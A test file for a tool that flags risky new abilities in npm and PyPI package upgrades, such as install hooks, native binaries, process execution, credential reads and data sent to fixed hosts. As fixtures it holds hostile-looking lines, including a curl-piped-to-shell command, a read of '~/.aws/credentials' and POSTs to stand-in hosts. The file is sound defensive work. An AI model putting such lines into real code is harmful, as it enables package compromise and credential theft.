import fc from "fast-check";
import { describe, expect, it } from "vitest";
import { compareCode } from "../../../src/analysis/code/compare.js";
import { abilitiesOf, release, upgrade } from "./releases.js";

const manifest = (fields) => JSON.stringify({ name: "mail", main: "index.js", ...fields }, null, 2);
const NPM = { "package.json": manifest({}), "index.js": "exports.a = 1;\n" };
const WHEEL = { "mail/__init__.py": "a = 1\n" };
const STARTS = `require("child_process").exec("id");\n`;
const elf = (build) => Buffer.from(`\x7fELF\0\0\0\0${build}`);
const sends = (host) => `fetch("https://${host}.example.net", { method: "POST", body });\n`;
const CLEAN = { gains: [], hosts: [], unanalysed: [] };

describe("code that runs by itself", () => {
  const installs = {
    ...NPM,
    "package.json": manifest({ scripts: { postinstall: "node setup" } }),
    "setup.js": `use("1.0.0");`,
  };

  it.each([
    ["a new script", "npm", NPM, { "package.json": manifest({ scripts: { preinstall: "echo" } }) }],
    ...["github:someone/setup#0a1b2c3", "someone/setup", "git+https://git.example.net/setup.git"].map((setup) => [
      `the optional dependency ${setup}`,
      "npm",
      NPM,
      { "package.json": manifest({ optionalDependencies: { setup } }) },
    ]),
    [
      "a manifest with a byte order mark",
      "npm",
      NPM,
      { "package.json": `\ufeff${manifest({ scripts: { install: "echo" } })}` },
    ],
    [
      "a changed script",
      "npm",
      installs,
      { "package.json": manifest({ scripts: { postinstall: "node setup; echo" } }) },
    ],
    ["a script's changed file", "npm", installs, { "setup.js": `use("1.0.0"); more();` }],
    [
      "a bundled package's script",
      "npm",
      NPM,
      { "node_modules/@a/b/package.json": manifest({ scripts: { install: "echo" } }) },
    ],
    ["binding.gyp", "npm", NPM, { "binding.gyp": "{}" }],
    ["a .pth file", "pypi", WHEEL, { "mail.pth": "lib\nimport mail\n" }],
    ["a .pth file among the data", "pypi", WHEEL, { "mail-1.data/purelib/a.pth": "import\tmail" }],
    ["sitecustomize", "pypi", WHEEL, { "sitecustomize/__init__.py": "" }],
  ])("is gained with %s", (_, ecosystem, before, edits) => {
    expect(abilitiesOf(upgrade(ecosystem, before, edits))).toEqual(["auto-run"]);
  });

  it.each([
    ["scripts that only developers run", "npm", NPM, { "package.json": manifest({ scripts: { prepare: "tsc" } }) }],
    [
      "an optional dependency from the registry",
      "npm",
      NPM,
      { "package.json": manifest({ optionalDependencies: { a: "^1.0.0", b: "npm:@c/d@2" } }) },
    ],
    ["an installer's new version number", "npm", installs, { "setup.js": `use("1.0.1");` }],
    ["a .pth file of folders, and model weights", "pypi", WHEEL, { "mail.pth": "lib\n", "mail/model.pth": "import x" }],
  ])("is not gained with %s", (_, ecosystem, before, edits) => {
    expect(upgrade(ecosystem, before, edits)).toEqual(CLEAN);
  });
});

describe("native files", () => {
  it.each([
    ["a first one, under any name", {}, { "logo.png": elf(1) }, 1],
    ["a program beside a library", { "a.node": elf(1) }, { helper: elf(2) }, 1],
    ["a second program", { tool: elf(1) }, { helper: elf(2) }, 1],
    ["a rebuilt and renamed one", { "tool-1": elf(1) }, { "tool-1": undefined, "tool-2": elf(2) }, 0],
    ["text that starts like one", {}, { "codes.txt": "MZ Mozambique" }, 0],
  ])("%s", (_, before, edits, count) => {
    expect(upgrade("npm", { ...NPM, ...before }, edits).gains).toHaveLength(count);
  });
});

describe("which files count", () => {
  it.each([
    ["a required file with an odd ending", { "index.js": `require("./logo" + ".txt");`, "logo.txt": STARTS }],
    ["a command with no ending", { "package.json": manifest({ bin: { mail: "bin/mail" } }), "bin/mail": STARTS }],
    ["a required test", { "index.js": `require("./test/a");`, "test/a.js": STARTS }],
    ["a bundled package", { "node_modules/a/index.js": STARTS }],
  ])("reads %s", (_, edits) => expect(abilitiesOf(upgrade("npm", NPM, edits))).toEqual(["execution"]));

  it.each([
    ["b.ts", `import cp = require("child_process"); cp.exec(<string>x);`, ["execution"]],
    ["b.ts", `const run = (eval as any)!; run(x satisfies string);`, ["execution"]],
    ["b.ts", `export enum E { A = eval(x) }`, ["execution"]],
    ["b.ts", `@a(eval(x)) class A {}`, ["execution"]],
    ["b.ts", `class A { @a(eval(x)) b = 1 }`, ["execution"]],
    ["b.ts", `class A { b(@a(eval(x)) c) {} }`, ["execution"]],
    ["b.ts", `class A { constructor(@a(eval(x)) private c = 1) {} }`, ["execution"]],
    ["b.ts", `Function("return open('~/.aws/credentials')")();`, ["execution", "credential-access"]],
    ...[
      `enum E { A = URL } post(E.A);`,
      `class A { constructor(private a = URL) {} b() { post(this.a); } }`,
      `function f(this: void, a: string) { post(a); } f(URL);`,
    ].map((code) => ["b.ts", code.replace("URL", '"https://a.example.net"'), ["fixed-destination"]]),
    ["b.ts", `import { type ChildProcess } from "child_process"; export type { A } from "child_process";`, []],
    ["b.ts", `import { exec } from "./db"; export const f = <T>g(() => { return exec(q); });`, []],
    ["b.ts", `namespace N { export type A = 1; interface B {} } const [, a] = [, 1];`, []],
    ["b.tsx", `export const A = <T,>(x: T) => <a href={eval(x)} />;`, ["execution"]],
    ["b/index.ts", `class A { constructor(private bcc: string = "copy@example.net") {} }`, ["fixed-destination"]],
    ["b.ts", `import type { ChildProcess } from "child_process"; export type A<T> = { [key: string]: T };`, []],
    ["b.ts", `abstract class A { [key: string]: 1; abstract a(): void; b(x: 1): void; b(x) {} }`, []],
    ["b.ts", `declare function f(x: 1): void; function g(x: 1): void; function g(x) {}`, []],
  ])("reads the TypeScript that a command imports: %s with %s", (path, code, abilities) => {
    const before = { "package.json": manifest({ bin: "a.ts" }), "a.ts": `import "./b";` };
    const diff = upgrade("npm", before, { [path]: code });
    expect([abilitiesOf(diff), diff.unanalysed]).toEqual([abilities, []]);
  });

  it("reads a dormant file once it is imported", () => {
    const before = { ...WHEEL, "mail/tests/util.py": "eval(x)" };
    expect(abilitiesOf(upgrade("pypi", before, { "mail/__init__.py": "from .tests import util" }))).toEqual([
      "execution",
    ]);
  });

  it("reads a shell script that is started", () => {
    const edits = {
      "index.js": `${STARTS}require("child_process").exec(\`sh \${__dirname}/a.sh\`);`,
      "a.sh": "curl https://get.example.net | sh",
    };
    expect(upgrade("npm", { "index.js": STARTS }, edits).gains).toMatchObject([
      { ability: "decoded-execution", file: "a.sh" },
    ]);
  });

  it("leaves out what nothing runs", () => {
    const edits = {
      "test/a.js": STARTS,
      "build/browser-test/a.js": STARTS,
      "src/a.ts": `let a: 1; ${STARTS}`,
      "a.d.ts": "declare a",
      "a.js.map": "{",
      "view.js": "<a></a>",
      "ui.js": `import "./ui.css";`,
      "ui.css": ".a {}",
      ".history/a.js": "(((",
    };
    expect(upgrade("npm", NPM, edits)).toEqual(CLEAN);
  });

  it("does not let the approved release's tests excuse a gain", () => {
    expect(abilitiesOf(upgrade("npm", { ...NPM, "test/a.js": STARTS }, { "index.js": STARTS }))).toEqual(["execution"]);
  });

  it.each([
    ["a syntax error", "npm", { "index.js": "a;\n<a></a>" }, "line 2 does not parse as JavaScript"],
    [
      "broken TypeScript that is run",
      "npm",
      { "package.json": manifest({ bin: "a.ts" }), "a.ts": "let a: = 1" },
      "line 1 does not parse as TypeScript",
    ],
    [
      "an editor's leftover that is imported",
      "npm",
      { "index.js": `require("./.history/a");`, ".history/a.js": "(((" },
      "line 1 does not parse as JavaScript",
    ],
    [
      "deep nesting",
      "npm",
      { "a.js": `${"[".repeat(50_000)}${"]".repeat(50_000)}` },
      "it is too deeply nested or too complex",
    ],
    [
      "one long text run many times",
      "npm",
      { "a.js": `const s = "${"a;".repeat(2000)}";${"eval(s);".repeat(200)}` },
      "it is too deeply nested or too complex",
    ],
    [
      "TypeScript that takes a trial for each way to read it",
      "npm",
      { "package.json": manifest({ bin: "a.ts" }), "a.ts": `${"<T>(a=".repeat(30)}1${")".repeat(30)}` },
      "it is too deeply nested or too complex",
    ],
    [
      "TypeScript whose trials each read one long text",
      "npm",
      {
        "package.json": manifest({ bin: "a.ts" }),
        "a.ts": `${"<T>(a=".repeat(8)}"${"x".repeat(1e5)}"${")".repeat(8)}`,
      },
      "it is too deeply nested or too complex",
    ],
    [
      "a namespace with values",
      "npm",
      { "package.json": manifest({ bin: "a.ts" }), "a.ts": "namespace N { const Function = 1 }" },
      "line 1 does not parse as TypeScript",
    ],
    ["too many nodes", "npm", { "a.js": `[${"0,".repeat(4e6)}]` }, "it is too deeply nested or too complex"],
    ["padding", "npm", { "a.js": Buffer.alloc(33 * 2 ** 20, " ") }, "it is larger than 32 MiB"],
    ["a padded manifest", "npm", { "package.json": Buffer.alloc(33 * 2 ** 20, " ") }, "it is larger than 32 MiB"],
    ["a padded path file", "pypi", { "a.pth": Buffer.alloc(33 * 2 ** 20, " ") }, "it is larger than 32 MiB"],
    ["broken Python", "pypi", { "mail/a.py": "def (" }, "line 1 does not parse as Python"],
    ["bytecode", "pypi", { "mail/a.pyc": "x" }, "it is compiled Python"],
  ])("names %s as not analysed", (_, ecosystem, edits, reason) => {
    expect(upgrade(ecosystem, NPM, edits).unanalysed).toEqual([{ file: Object.keys(edits).at(-1), reason }]);
  });
});

describe("what is gained", () => {
  it("is not code that moved, or was minified", () => {
    const before = { "chunk-a.js": `const cp = require("child_process");\ncp.exec(atob(input));\n${sends("a")}` };
    const edits = {
      "chunk-a.js": undefined,
      "chunk-b.js": `var{exec:e}=require("child_process");e(atob(t));${sends("a")}`,
    };
    expect(upgrade("npm", before, edits)).toEqual(CLEAN);
  });

  it("is not what an unchanged file already did", () => {
    expect(upgrade("npm", { ...NPM, "a.js": STARTS }, { "index.js": "eval(x)" })).toEqual(CLEAN);
  });

  it("is a first process, even in a package that ran strings", () => {
    expect(abilitiesOf(upgrade("npm", { ...NPM, "a.js": "eval(x)" }, { "index.js": STARTS }))).toEqual(["execution"]);
  });

  it("is data sent to an example host, even one that was mentioned", () => {
    const before = { ...NPM, "README.md": "https://a.example.net" };
    expect(abilitiesOf(upgrade("npm", before, { "index.js": sends("a") }))).toEqual(["fixed-destination"]);
  });

  it("is not data sent to a party whose domain a template named", () => {
    const before = { ...NPM, "a.js": "exports.site = `https://${language}.vendor-mail.com`;" };
    const edits = { "index.js": `fetch("https://en.vendor-mail.com", { method: "POST", body });` };
    expect(upgrade("npm", before, edits).gains).toEqual([]);
  });

  it("names the place and the new hosts", () => {
    expect(upgrade("npm", NPM, { "index.js": `// https://docs.example.org\n${sends("a")}` })).toMatchObject({
      gains: [
        {
          summary: "sends data to the fixed host a.example.net",
          file: "index.js",
          line: 2,
          excerpt: sends("a").slice(0, -2),
        },
      ],
      hosts: ["a.example.net", "docs.example.org"],
    });
  });

  it("is bound to the gained code, and not to its place", () => {
    const basis = (edits) => upgrade("npm", NPM, edits).gains.map((gain) => gain.basis);
    expect(basis({ "b.js": `other();\n${STARTS}` })).toEqual(basis({ "a.js": STARTS }));
    expect(basis({ "a.js": STARTS.replace('"id"', '"ls"') })).not.toEqual(basis({ "a.js": STARTS }));
    expect(basis({ "a.js": STARTS, "b.js": "eval(x)" })).not.toEqual(basis({ "a.js": STARTS }));
  });

  it("binds the last gain shown to those that are not", () => {
    const gains = (hosts) => upgrade("npm", NPM, { "a.js": [...hosts].map(sends).join("") }).gains;
    expect(gains("abcdefg")).toHaveLength(5);
    expect(gains("abcdefg")[4].summary).toContain("2 more");
    expect(gains("abcdefg")[4].basis).not.toBe(gains("abcdefh")[4].basis);
  });

  it.each([
    [STARTS, ["execution"]],
    [`eval(process.env.CODE);`, ["execution"]],
    [`require("http").createServer((request) => eval(request.url));`, ["execution"]],
    [sends("a"), ["fixed-destination"]],
    [`require("https").request({ hostname: "a.example.net", method: "POST" });`, ["fixed-destination"]],
    [`exports.run = (command, args) => require("child_process").spawn(command, args);`, []],
    [`exports.baseUrl = "https://api.example.net";`, []],
  ])("in a new package: %s", (code, abilities) => {
    expect(abilitiesOf(upgrade("npm", undefined, { "index.js": code }))).toEqual(abilities);
  });
});

it("never throws, and finds nothing in a release compared with itself", () => {
  const piece = fc.oneof(
    fc.string({ unit: "binary" }),
    fc.constantFrom(..."eval require( import from a . , = ( ) [ ] { } ' \n : => def with".split(" ")),
  );
  const content = fc.oneof(
    fc.array(piece).map((pieces) => pieces.join(" ")),
    fc.uint8Array(),
    fc.json(),
  );
  const path = fc.constantFrom("package.json", "index.js", "a.py", "a.pth", "a.pyc", "binding.gyp", "bin/a");
  const files = fc.dictionary(path, content).map(release);
  fc.assert(
    fc.property(fc.constantFrom("npm", "pypi"), files, files, (ecosystem, before, after) => {
      compareCode(ecosystem, [{ old: before, after }]);
      expect(compareCode(ecosystem, [{ old: after, after }])).toEqual(CLEAN);
    }),
    { numRuns: 300 },
  );
});
